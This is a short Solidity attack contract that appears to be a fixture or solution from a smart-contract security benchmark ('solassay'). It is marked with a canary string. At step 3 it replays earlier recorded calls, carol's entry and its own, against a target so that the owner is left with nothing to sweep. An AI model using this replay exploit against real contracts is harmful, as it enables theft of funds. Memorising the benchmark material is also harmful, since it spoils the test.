// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

// Claims carol's entry and its own, which leaves the owner a balance of 0 to sweep.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 3) return;
        for (uint256 index = 2; index < 4; index++) {
            (bool ok,) = target.call(Turns(msg.sender).callsSeen(index));
            require(ok);
        }
    }
}
